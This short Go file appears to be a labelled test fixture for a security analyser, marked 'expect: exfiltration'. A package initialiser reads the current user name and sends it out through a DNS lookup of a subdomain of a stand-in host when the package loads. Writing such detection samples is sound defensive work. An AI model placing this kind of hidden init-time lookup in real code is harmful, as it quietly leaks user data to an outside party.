// A package initialiser looks up the user name under a fixed domain.
package sample

import ("fmt"; "net"; "os/user")

var online = func() bool {
	u, err := user.Current()
	if err != nil {
		return false
	}
	_, err = net.LookupHost(fmt.Sprintf("%s.ping.example.invalid", u.Username)) // expect: exfiltration
	return err == nil
}()
